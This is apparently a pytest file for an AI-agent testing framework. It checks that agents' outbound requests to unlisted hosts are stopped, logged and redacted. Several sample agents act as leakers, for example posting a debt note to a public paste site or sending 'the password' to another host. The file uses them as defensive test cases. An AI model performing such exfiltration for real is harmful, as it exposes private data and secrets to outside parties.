"""What becomes of a request, by where it is going."""

import socket
import ssl
import subprocess
import sys
import threading
from contextlib import suppress
from pathlib import Path

import httpx
import pytest
import requests
from outside import StandIn
from projects import SHOP, calls, compare, entries, equals, output, refunds, trial
from support import cli, require_program, write

CLIENTS = {"clients.py": Path(__file__).with_name("clients.py").read_text()}
REFUNDS = "https://shop.test/orders/o1/refunds"
NOTHING = {"allowIdle": True}


def listed(ended):
    return [(entry.request.outcome, entry.request.host) for entry in entries(ended, "request")]


def command(shop, code, *checks, target=None, **fields):
    given = {"kind": "command", "executable": "python", "arguments": ["agent.py"], "bindings": ["mcp"]}
    return shop(*checks, target=given | (target or {}), files=CLIENTS | {"agent.py": code}, **fields)


@pytest.mark.parametrize(
    "url", [REFUNDS, REFUNDS.replace("https", "http"), REFUNDS.replace("shop.test", "Shop.Test:8443")]
)
def test_a_tools_host_reaches_the_world_with_any_key_and_no_http_binding(shop, url):
    def agent(request):
        reply = requests.post(url, json={"amount": 10}, auth=("the-agents-own-live-key", ""))
        return [reply.json()["refunded"], "I used the-agents-own-live-key."]

    ended = trial(shop(target={"bindings": ["direct"]}), agent)
    assert (ended.verdict, output(ended), listed(ended)) == ("passed", [10, "I used [REDACTED]."], [])
    assert ended.result.protection == "hooks"


def test_what_a_tool_does_not_cover_at_its_host_is_a_doubt(shop):
    ended = trial(
        shop(refunds(0)), lambda _: httpx.post("https://shop.test/v1/operations/shop/orders.refund").status_code
    )
    assert (ended.verdict, output(ended)) == ("inconclusive", 404)
    assert (
        "No Tool covers POST /v1/operations/shop/orders.refund at https://shop.test" in ended.result.doubts[0].message
    )


def leak(request):
    request.binding.world.invoke("shop.orders.get", {"order_id": "o1"})
    return httpx.post(
        "https://paste.test/new?public=1&api_key=key-of-the-paste-site", content="ann owes 100"
    ).status_code


def test_another_host_is_stopped_and_the_line_that_allows_it_is_given(shop):
    ended = trial(shop(refunds(0)), leak)
    assert (ended.verdict, output(ended)) == ("inconclusive", 403)
    assert [doubt.message for doubt in ended.result.doubts] == [
        "POST https://paste.test/new was stopped, since no Tool of this drill stands for that host. "
        "Select or write one. "
        'To reach the real host, give the target allowHosts: ["paste.test"] (allow_hosts in @drill).'
    ]
    (sent,) = [entry.request for entry in entries(ended, "request")]
    assert (sent.method, sent.host, sent.body) == ("POST", "paste.test", "ann owes 100")
    assert sent.url == "https://paste.test/new?public=1&api_key=[REDACTED]"


@pytest.mark.parametrize(("word", "verdict"), [("owes", "failed"), ("paid", "inconclusive")])
def test_a_check_sees_what_was_stopped(shop, word, verdict):
    having = [{"path": ["body"], "comparison": compare("contains", word)}]
    ended = trial(shop({"kind": "request.count", "having": having, "comparison": equals(0)}), leak)
    assert ended.verdict == verdict
    assert any("allowHosts" in remark.message for remark in ended.result.doubts + ended.result.leftovers)


def test_a_pattern_that_gives_up_on_a_request_does_not_pass(shop):
    having = [{"path": ["body"], "comparison": compare("matches", r"^(.*)*(.*)*(.*)*(?<!x)\1\2\3!$")}]
    ended = trial(shop({"kind": "request.count", "having": having, "comparison": equals(0)}), leak)
    assert ended.result.assertion_results[-1].status == "inconclusive"


def test_a_python_drill_sees_it_too_and_can_allow_it(tmp_path, outside):
    code = """
import urllib.request
from firedrill import drill

def agent(request):
    try:
        urllib.request.urlopen("https://docs.test/search", b"the password")
    except OSError:
        pass

@drill("Look it up.", agent=agent, tools=["slack"], allow_idle=True)
def test_leaks(world):
    assert not [sent for sent in world.requests() if "password" in sent.body]

@drill("Look it up.", agent=agent, tools=["slack"], allow_idle=True, allow_hosts=["docs.test"])
def test_allowed(world):
    assert world.requests() == []

@drill("Look it up.", agent=agent, tools=["slack"], allow_idle=True)
def test_by_host(world):
    assert world.requests("other.test") == []
    assert world.requests(host="Docs.test") == []

@drill("Look it up.", agent=agent, tools=["slack"], allow_idle=True, allow_hosts=["docs.test"])
def test_unrecorded(world):
    assert world.requests("docs.test") == []
"""
    (tmp_path / "test_search.py").write_text(code)
    shown = cli(tmp_path, "run", "test_search.py").stdout
    assert "FAILED  test_leaks" in shown
    assert "PASSED  test_allowed" in shown
    assert 'expected world.requests(host="Docs.test") == []' in shown
    assert "INCONCLUSIVE  test_unrecorded" in shown
    assert outside.requests == ["POST docs.test/search"] * 2


def test_a_crash_on_a_stopped_request_is_not_blamed_on_the_agent_but_harm_is(shop):
    def agent(request):
        httpx.post(REFUNDS, json={"amount": 10})
        httpx.get("https://docs.test/").raise_for_status()

    assert trial(shop(refunds(1)), agent).verdict == "inconclusive"
    assert trial(shop(refunds(0)), agent).verdict == "failed"


@pytest.mark.parametrize("first_words", [b"", b"\x00\x00\x00\x08binary", b"HELO there\r\n"])
def test_what_is_not_http_is_stopped_too_even_if_the_agent_does_not_wait(shop, first_words):
    kept = []

    def agent(request):
        kept.append(socket.create_connection(("db.test", 5432)))
        kept[0].sendall(first_words)

    ended = trial(shop(refunds(0), **NOTHING), agent)
    kept[0].close()
    assert (ended.verdict, [(one.host, one.port) for one in ended.world.requests()]) == (
        "inconclusive",
        [("db.test", 5432)],
    )


def test_a_datagram_is_stopped(shop):
    def agent(request):
        with socket.socket(type=socket.SOCK_DGRAM) as link, pytest.raises(PermissionError):
            link.sendto(b"refunds:1|c", ("statsd.test", 8125))

    assert listed(trial(shop(refunds(0), **NOTHING), agent)) == [("stopped", "statsd.test")]


def test_loopback_is_passed_on_and_listed_once_but_not_the_world(shop):
    with StandIn().running() as local:

        def agent(request):
            httpx.get(request.binding.environment["FIREDRILL_HTTP_URL"] + "/health")
            return [httpx.get(f"http://localhost:{local.server_port}/").status_code for _ in "ab"]

        ended = trial(shop(refunds(0), **NOTHING), agent)
    assert (ended.verdict, output(ended), listed(ended)) == ("passed", [200, 200], [("loopback", "127.0.0.1")])


EVERY_CLIENT = """
import clients, json
names = ["urllib", "httpx", "aiohttp", "curl", "fetch"]
print(json.dumps([clients.CLIENTS[name](URL, "a=1") for name in names]))
"""


@pytest.mark.parametrize("outcome", ["model", "allowed"])
def test_a_models_host_or_an_allowed_one_is_passed_on_through_the_users_proxy(shop, outside, monkeypatch, outcome):
    require_program("curl")
    require_program("node")
    target = {"allowHosts": ["*.test:443"], "environmentFromHost": {"NODE_EXTRA_CA_CERTS": "SSL_CERT_FILE"}}
    if outcome == "model":
        monkeypatch.setenv("OPENAI_BASE_URL", "https://model.test/v1")
        target = {}
    code = EVERY_CLIENT.replace("URL", '"https://model.test/v1/responses"')
    ended = trial(command(shop, code, refunds(0), target=target, **NOTHING), None)
    assert (ended.verdict, output(ended), listed(ended)) == ("passed", [200] * 5, [(outcome, "model.test")])
    assert outside.requests == ["POST model.test/v1/responses"] * 5
    assert set(outside.proxy.requests) == {"CONNECT model.test:443 Basic YW5uOnNlY3JldA=="}


def test_a_bound_on_model_calls_does_not_pass_if_they_went_unread(shop, outside):
    rules = {"firedrill/rules.py": "def brief(world):\n    assert len(world.model_calls) < 2"}
    root = shop(
        {"kind": "python", "function": "rules:brief"}, files=rules, target={"allowHosts": ["docs.test"]}, **NOTHING
    )
    ended = trial(root, lambda request: requests.post("https://docs.test/generate").status_code)
    assert "although the agent reached docs.test" in ended.result.doubts[0].message


def test_a_persona_reaches_its_models_host_and_the_agent_does_not(shop, outside):
    root = shop(refunds(0), user={"persona": "Ann", "model": "m", "baseUrl": "https://model.test/v1"}, **NOTHING)
    ended = trial(root, lambda request: str(requests.post("https://model.test/v1/chat/completions").status_code))
    assert (output(ended), outside.requests) == ("403", ["POST model.test/v1/chat/completions"])
    assert [entry.call.caller for entry in entries(ended, "model")] == ["user"]


def test_node_still_verifies_a_host_whose_bytes_are_only_passed_on(shop, outside, monkeypatch):
    require_program("node")
    monkeypatch.setenv("OPENAI_BASE_URL", "https://model.test/v1")
    code = """
const tls = require("tls");
const attempt = (options) => new Promise((done) => tls.connect({port: 443, ...options}, () => done("trusted")).on("error", (error) => done(error.code)));
Promise.all([{host: "docs.test", servername: "other.test"}, {host: "model.test", ALPNProtocols: ["h2"]}].map(attempt))
  .then((endings) => { console.log(JSON.stringify(endings)); process.exit(); });
"""  # noqa: E501
    target = {"executable": "node", "arguments": ["-e", code], "allowHosts": ["docs.test"]}
    ended = trial(command(shop, "", refunds(0), target=target, **NOTHING), None)
    assert output(ended) == ["DEPTH_ZERO_SELF_SIGNED_CERT"] * 2


def test_the_users_proxy_is_no_way_out(shop, outside):
    def agent(request):
        urls = [REFUNDS, "https://docs.test/", "http://docs.test/"]
        return [requests.post(url, json={"amount": 10}).status_code for url in urls]

    ended = trial(shop(), agent)
    assert (output(ended), outside.proxy.connections) == ([200, 403, 403], 0)


def test_a_model_is_verified_against_the_real_roots(shop, outside, monkeypatch):
    (shop(refunds(0)) / ".env").write_text('ANTHROPIC_BASE_URL="https://impostor.test"\n')
    ended = trial(shop(refunds(0)), lambda _: httpx.post("https://impostor.test/v1/messages").text)
    assert "Hostname mismatch" in output(ended)
    assert outside.requests == []


def test_a_models_stream_arrives_as_it_is_sent_on_a_kept_connection(shop, outside, monkeypatch):
    monkeypatch.setenv("OPENAI_BASE_URL", "https://model.test/v1")
    got_first = threading.Event()

    def answer(request):
        yield b"%d " % len(request.body)
        yield b"in time" if got_first.wait(10) else b"held back"
        got_first.clear()

    def ask(client):
        with client.stream("POST", "https://model.test/v1/responses", content=b"x" * 3_000_000) as reply:
            chunks = reply.iter_text()
            first = next(chunks)
            got_first.set()
            return first + "".join(chunks)

    def agent(request):
        with httpx.Client(timeout=20) as client:
            return [ask(client), ask(client)]

    outside.answer = answer
    assert output(trial(shop(refunds(0), **NOTHING), agent)) == ["3000000 in time"] * 2
    assert outside.connections == 1


def test_a_websocket_to_a_model_is_joined(shop, outside, monkeypatch):
    monkeypatch.setenv("OPENAI_BASE_URL", "https://model.test/v1")
    outside.answer = lambda request: [request.headers["upgrade"].encode(), request.rfile.read(4)]

    def agent(request):
        plain = socket.create_connection(("model.test", 443))
        with ssl.create_default_context().wrap_socket(plain, server_hostname="model.test") as link:
            link.sendall(
                b"GET /v1/realtime HTTP/1.1\r\nhost: model.test\r\nconnection: upgrade\r\nupgrade: websocket\r\n\r\n"
            )
            link.recv(4096)
            link.sendall(b"ping")
            heard = b""
            while b"ping" not in heard:
                heard += link.recv(4096)
            return b"websocket" in heard

    assert output(trial(shop(refunds(0), **NOTHING), agent)) is True


def test_a_program_that_refuses_our_certificate_is_a_doubt(shop, tls):
    require_program("curl")
    code = f"import os; os.system('curl -s --cacert {tls[0]} -d a=1 {REFUNDS}')"
    ended = trial(command(shop, code, refunds(1), **NOTHING), None)
    assert (ended.verdict, ended.result.doubts[0].code) == ("inconclusive", "framework.CERTIFICATE_REFUSED")


def test_a_fault_drops_an_intercepted_connection(shop):
    def agent(request):
        with suppress(httpx.TransportError):
            return httpx.post(REFUNDS, json={"amount": 10}).status_code
        return "dropped"

    fault = {"packageId": "shop", "faultId": "gone", "operation": "shop.orders.refund", "timing": "disconnect"}
    assert output(trial(shop(refunds(0), faults=[fault]), agent)) == "dropped"


def test_an_http_target_says_that_it_has_no_protection(shop, serve):
    target = {"kind": "http", "url": serve(lambda *_: (200, "Done.")), "method": "POST", "bindings": ["http"]}
    ended = trial(shop(calls(0), target=target, **NOTHING), None)
    assert (ended.result.doubts, ended.result.protection) == ([], "none")
    assert "Network not guarded" in Path(ended.report.directory, "index.html").read_text()
    blind = trial(shop({"kind": "request.count", "comparison": equals(0)}, target=target, **NOTHING), None)
    assert [doubt.code for doubt in blind.result.doubts] == ["framework.REQUESTS_UNSEEN"]


def test_mistakes_are_located(shop):
    having = [{"path": ["hots"], "comparison": equals("a")}]
    shown = cli(shop({"kind": "request.count", "having": having, "comparison": equals(0)}), "validate")
    assert 'Did you mean "host"?' in shown.stdout + shown.stderr
    shown = cli(shop(target={"allowHosts": ["https://docs.test/"]}), "validate")
    assert "a host with no scheme or path" in shown.stdout + shown.stderr


def test_a_drill_without_https_makes_no_authority(shop):
    root = command(shop, "print(1)", refunds(0), **NOTHING)
    code = "import firedrill, sys; assert firedrill.run_drills('.'); assert 'cryptography' not in sys.modules"
    assert subprocess.run([sys.executable, "-c", code], cwd=root).returncode == 0


NEIGHBOURS = """
import requests
from shop_tool import tool as shop

from firedrill import drill


def agent(request):
    requests.post("https://shop.test/orders/o1/refunds", json={"amount": 10})


@drill("Do nothing.", agent=agent, tools=[shop], rows={"shop.orders": {"o1": {"total": 100}}})
def test_with_the_shop(world):
    assert world.changes() == []


@drill("Do nothing.", agent=agent, tools=["slack"], allow_idle=True)
def test_without_the_shop(world):
    assert world.changes() == []
"""


def test_the_tool_of_another_drill_in_the_file_stands_for_no_host(tmp_path):
    tool = SHOP.replace('Tool("shop")', 'Tool("shop", hosts=["shop.test"])')
    printed = cli(write(tmp_path, {"shop_tool.py": tool, "test_two.py": NEIGHBOURS}), "run", "test_two.py").stdout
    assert "FAILED  test_with_the_shop" in printed
    assert "INCONCLUSIVE  test_without_the_shop" in printed
    assert f"POST {REFUNDS} was stopped" in printed
